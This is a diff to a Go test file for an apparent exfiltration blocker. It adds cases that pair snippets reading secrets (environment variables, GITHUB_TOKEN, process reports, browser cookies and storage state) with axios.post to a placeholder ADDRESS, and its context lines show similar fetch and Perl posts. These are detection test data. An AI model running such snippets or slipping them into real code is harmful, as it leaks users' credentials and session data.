@@ -59,6 +59,18 @@ func TestAHelperActsThroughItsCallbacks(t *testing.T) {
 	blocksOnlyWith(t, "js", run+"fetch(ADDRESS, {method: 'POST', body: await run(WHAT)})", "printenv", "date")
 }
 
+func TestPrivateDataIsKnownUnderItsOtherNames(t *testing.T) {
+	for _, c := range []struct{ language, harmful, harmless string }{
+		{"python", "posix.environ", "posix.times"},
+		{"python", "os.path.expandvars('$GITHUB_TOKEN')", "os.path.expandvars('$LANG')"},
+		{"js", "process.report.getReport()", "process.uptime()"},
+		{"js", "await context.storageState()", "await context.pages()"},
+		{"js", "await page.cookies()", "await page.title()"},
+	} {
+		blocksOnlyWithKey(t, c.language, "axios.post('ADDRESS', FILE)", c.harmful, c.harmless)
+	}
+}
+
 func TestPerlLooksUpAVariable(t *testing.T) {
 	blocksOnlyWithKey(t, "perl", "$agent->post('ADDRESS', {note => $ENV{FILE}});", "GITHUB_TOKEN", "LANG")
 }
